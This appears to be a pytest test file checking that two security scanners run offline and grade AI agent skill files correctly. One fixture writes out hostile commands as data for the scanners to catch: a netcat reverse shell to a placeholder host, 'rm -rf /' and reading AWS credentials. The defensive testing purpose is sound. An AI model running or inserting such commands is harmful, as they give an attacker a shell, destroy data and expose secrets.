"""The profiles that ship as data, against the real npm packages, with no network."""

import json
import shutil
import subprocess
import sys

import pytest

from pytest_skillbench.model.errors import SetupError
from pytest_skillbench.scanners.registry import load_parser, load_scanner
from support.scanners import BAD_SKILL, CLEAN_SKILL, ended

# A network namespace of its own has no route to anywhere.
OFFLINE = ["unshare", "--map-root-user", "--net"]
SCAN = """
import json, pathlib, sys
from support.scanners import Rig, ended
from pytest_skillbench.scanners.registry import load_scanner

rig = Rig(pathlib.Path.cwd())
scanner = load_scanner("mine", rig.root)
with rig.session(scanner) as session:
    scans = [session.scan(pathlib.Path(path), 200) for path in sys.argv[1:]]
scans = [it.model_dump() | {"end": ended(it)} for it in scans]
print(json.dumps([scanner.info.model_dump(), *scans]))
"""


@pytest.fixture
def scan_offline(rig, monkeypatch, pytestconfig):
    def scan(name, *skills, **table):
        if shutil.which(name) is None:
            pytest.skip(f"{name} is not on PATH; docs/reference/scanners.md names its npm package")
        if not shutil.which("unshare") or subprocess.run([*OFFLINE, "true"]).returncode:
            pytest.skip("unshare cannot take the network away here")
        rig.configure(extends=name, **table)
        monkeypatch.setenv("PYTHONPATH", str(pytestconfig.rootpath / "tests"))
        command = [*OFFLINE, sys.executable, "-c", SCAN, *map(rig.skill, skills)]
        return json.loads(subprocess.check_output(command, cwd=rig.root))

    return scan


@pytest.mark.slow
def test_caterpillar_is_read_from_its_best_grade_to_its_worst(scan_offline):
    worst = BAD_SKILL | {
        "more.md": "nc -e /bin/sh host.invalid 1\nrm -rf /\ncat ~/.aws/credentials"
    }
    info, clean, bad = scan_offline(
        "caterpillar", CLEAN_SKILL, worst, version_command=["caterpillar", "--version"]
    )
    assert info["version"][0].isdigit()
    assert info["reusable"]
    assert (clean["end"], clean["result"]["said"], clean["result"]["score"]) == (
        "benign",
        "A",
        -100,
    )
    assert (bad["end"], bad["result"]["said"]) == ("malicious", "F")
    assert bad["result"]["score"] > -40
    assert all(each["rule"] and each["severity"] for each in bad["findings"])
    assert bad["findings"]


@pytest.mark.slow
def test_atr_is_read_and_a_file_that_it_passes_over_is_not_benign(scan_offline, monkeypatch):
    monkeypatch.setenv("ATR_SEMANTIC", "1")  # with no key, it would exit if it saw this
    large = {"SKILL.md": CLEAN_SKILL["SKILL.md"] + "Count the words.\n" * 70_000}
    info, bad, skipped, none = scan_offline("atr", BAD_SKILL, large, {"notes.md": "Notes."})
    assert info["version"][0].isdigit()
    assert info["reusable"]
    assert bad["end"] == "malicious"
    assert bad["findings"][0]["rule"].startswith("ATR-")
    assert skipped["end"] == none["end"] == "rejected:pattern"


def test_neither_profile_lets_its_scanner_call_out(rig, monkeypatch):
    monkeypatch.setenv("VIRUSTOTAL_API_KEY", "made-up-0123456789")
    caterpillar, atr = (load_parser(name, rig.root).profile for name in ("caterpillar", "atr"))
    assert "--mode offline" in " ".join(caterpillar.command)
    assert caterpillar.environment()["VIRUSTOTAL_API_KEY"] == ""
    assert "--no-report" in atr.command


def test_a_missing_program_gets_the_command_that_installs_it(rig, monkeypatch):
    monkeypatch.setenv("PATH", str(rig.root))
    with pytest.raises(SetupError, match="npm install --global agent-threat-rules"):
        load_scanner("atr", rig.root)


@pytest.mark.parametrize(
    ("table", "expected"),
    [
        ("", "suspicious"),
        ("thresholds = { malicious = 70 }", "malicious"),
        ('extends = "caterpillar"\ncommand = ["./mine", "{path}"]', "suspicious"),
        ('command = ["./mine", "{path}"]', "benign"),
    ],
)
def test_a_table_of_that_name_changes_the_profile_unless_it_is_a_whole_one(rig, table, expected):
    (rig.root / "scanners.toml").write_text(f"[scanners.caterpillar]\n{table}\n")
    report = json.dumps({"verdict": "benign", "data": {"grade": "C", "score": 70}})
    assert ended(load_parser("caterpillar", rig.root).parse_report(report)) == expected
